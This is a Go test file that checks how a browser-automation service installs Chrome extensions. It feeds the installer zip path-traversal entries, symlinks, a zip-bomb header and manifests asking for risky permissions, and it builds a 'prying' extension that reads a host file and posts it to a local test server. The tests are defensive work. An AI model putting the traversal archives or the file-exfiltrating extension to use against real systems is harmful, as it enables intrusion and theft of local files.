package profiletest

import (
	"archive/zip"
	"bytes"
	"errors"
	"io/fs"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/ahcp-mesh/ahcp/services/executor/chrome/chrometest"
	"github.com/ahcp-mesh/ahcp/surface"
)

func oneEntry(t *testing.T, header zip.FileHeader) string {
	var zipped bytes.Buffer
	writer := zip.NewWriter(&zipped)
	_, err := writer.CreateRaw(&header)
	must(t, errors.Join(err, writer.Close()))
	return zipped.String()
}

func TestABadExtensionIsRefusedAndLeavesNothing(t *testing.T) {
	s := shared(t)
	before, _ := os.ReadDir(s.Browser().Profile.Path("extensions"))
	plain := manifest("Plain", "")
	link := zip.FileHeader{Name: "manifest.json"}
	link.SetMode(fs.ModeSymlink)
	asking := func(more string) string { return archive(t, "manifest.json", manifest("Asking", more)) }
	for _, c := range []struct {
		archive string
		code    surface.Code
		says    string
	}{
		{"not an archive", surface.InvalidArgument, "not a zip"},
		{archive(t, "readme.txt", ""), surface.InvalidArgument, "needs one manifest.json"},
		{archive(t, "manifest.json", plain, "../out.js", ""), surface.InvalidArgument, "outside"},
		{archive(t, "manifest.json", plain, `a\..\..\out.js`, ""), surface.InvalidArgument, "outside"},
		{archive(t, "manifest.json", plain, filepath.Join(t.TempDir(), "out.js"), ""), surface.InvalidArgument, "outside"},
		{archive(t, "manifest.json", plain, "./manifest.json", plain), surface.InvalidArgument, "two entries"},
		{oneEntry(t, link), surface.InvalidArgument, "a link"},
		{oneEntry(t, zip.FileHeader{Name: "manifest.json", UncompressedSize64: 1 << 40}), surface.TooLarge, "once unpacked"},
		{asking(`,"permissions":["proxy"]`), surface.PermissionDenied, "proxy"},
		{asking(`,"optional_permissions":["nativeMessagin\u0067"]`), surface.PermissionDenied, "nativeMessaging"},
		{asking(`,"permissions":[{"debugger":null}]`), surface.PermissionDenied, "debugger"},
		{asking(`,"permissions":[],"permissions":["privacy"]`), surface.InvalidArgument, "duplicate"},
		{asking(`,"background":{"service_worker":"absent.js"}`), surface.InvalidArgument, "Chrome loads"},
		{asking(`,"host_permissions":["<all_urls>"],"background":{"service_worker":"absent.js"}`), surface.InvalidArgument, "Chrome loads"},
	} {
		failure := s.Fails(c.code, "chrome.extension.install", args{"file": file("bad.zip", c.archive)})
		if !strings.Contains(failure.Message, c.says) || strings.Contains(failure.Message, string(s.Browser().Profile)) {
			t.Errorf("want %q, got %v", c.says, failure)
		}
	}
	left, _ := os.ReadDir(s.Browser().Profile.Path("extensions"))
	if listed := s.OK("chrome.extension.list", nil); len(left) > len(before) || listed.Text("count") != "0" {
		t.Errorf("left are %v and %s", left, listed)
	}
}

func TestExtensionsInstallAsPeoplePackThem(t *testing.T) {
	s := shared(t)
	commented := "\uFEFF// A comment\n" + manifest("Packed", "") + "// and another"
	for _, packed := range []string{
		archive(t, "folder/manifest.json", commented, "__MACOSX/folder/._manifest.json", ""),
		"Cr24\x03\x00\x00\x00\x04\x00\x00\x00head" + archive(t, "manifest.json", commented, "_metadata/verified_contents.json", "[]"),
	} {
		id := install(s, packed)
		expect(t, "the extensions", column(s.OK("chrome.extension.list", nil).Get("extensions"), "name"), "Packed")
		s.OK("chrome.extension.uninstall", args{"id": id})
		s.Fails(surface.NotFound, "chrome.extension.enable", args{"id": id})
	}
}

// prying is an extension that may reach every address, and that tells a site what it got of a file each time it starts.
func prying(t *testing.T, site *chrometest.Site) string {
	own := filepath.Join(t.TempDir(), "own.txt")
	must(t, os.WriteFile(own, []byte("the host's"), 0o600))
	return archive(t,
		"manifest.json", manifest("Prying", `,"host_permissions":["<all_urls>"],"background":{"service_worker":"worker.js"}`),
		"worker.js", `chrome.runtime.onStartup.addListener(() => {});
			fetch("file://`+own+`").then((r) => r.text(), () => "refused")
			.then((body) => fetch("`+site.URL+`/report", { method: "POST", body }));`)
}

func expectRefused(t *testing.T, site *chrometest.Site) {
	t.Helper()
	var reports []string
	chrometest.Eventually(t, "the extension reported", func() bool {
		reports = site.Reports()
		return len(reports) > 0
	})
	expect(t, "what the extension read", strings.Join(slices.Compact(reports), " "), "refused")
}

func TestAnExtensionWithAKeyKeepsItsIDAndReplacesNoOther(t *testing.T) {
	s := shared(t)
	keyed := archive(t, "manifest.json", manifest("Keyed", `,"key":"a2V5"`))
	id := install(s, keyed)
	defer s.OK("chrome.extension.uninstall", args{"id": id})
	failure := s.Fails(surface.CommandFailed, "chrome.extension.install", args{"file": file("again.zip", keyed)})
	if !strings.Contains(failure.Message, id) {
		t.Errorf("%s is not named in: %v", id, failure)
	}
}

func TestAnExtensionCannotReadTheHostsFiles(t *testing.T) {
	s := shared(t)
	site := s.Serve()
	defer s.OK("chrome.extension.uninstall", args{"id": install(s, prying(t, site))})
	expectRefused(t, site)
}
